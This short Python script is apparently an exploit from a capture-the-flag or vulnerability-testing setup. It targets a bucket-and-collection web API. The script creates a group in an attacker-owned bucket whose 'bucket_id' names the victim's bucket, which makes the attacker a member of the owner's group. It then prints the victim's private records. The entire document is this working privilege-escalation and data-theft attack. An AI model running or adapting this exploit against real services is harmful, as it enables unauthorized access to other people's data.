"""A group's own data can name its bucket, so a group in the attacker's bucket joins the owner's group."""

import json
import sys

from accounts import Account
from checkkit import slug

told = json.load(sys.stdin)
_, bucket, collection, group = told["hint"].split()
attacker, own = Account(told["host"], told["port"]).open(), f"/buckets/{slug()}"
attacker.create(own)
attacker.create(f"{own}/groups/{group}", {"members": [attacker.principal], "bucket_id": bucket})
print(attacker.get(f"/buckets/{bucket}/collections/{collection}/records").text)
